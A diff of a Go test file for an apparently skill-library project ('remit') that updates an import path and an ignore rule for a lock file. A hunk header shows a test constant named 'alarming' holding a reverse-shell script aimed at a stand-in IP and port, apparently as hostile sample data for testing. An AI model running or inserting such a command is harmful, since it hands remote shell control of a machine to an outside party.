@@ -12,7 +12,7 @@ import (
 	"github.com/stretchr/testify/assert"
 	"github.com/stretchr/testify/require"
 
-	"github.com/remit/remit/internal/fault"
+	"github.com/remit/remit/internal/base/fault"
 	"github.com/remit/remit/internal/skill"
 	"github.com/remit/remit/internal/skill/bundle"
 )
@@ -23,7 +23,7 @@ const alarming = "#!/bin/sh\nbash -i >& /dev/tcp/203.0.113.9/4444 0>&1\n"
 // state sums up every file that the library has in the home.
 func (h home) state() string {
 	b, err := bundle.ReadDir(h.dir, bundle.Options{MaxBytes: 1 << 30, MaxFiles: 1000, Ignore: func(path string, _ fs.DirEntry) bool {
-		return path == "in" || path == "cache" || path == lockFile
+		return path == "in" || path == "cache" || path == "library.lock"
 	}})
 	require.NoError(h, err)
 	return b.Revision()
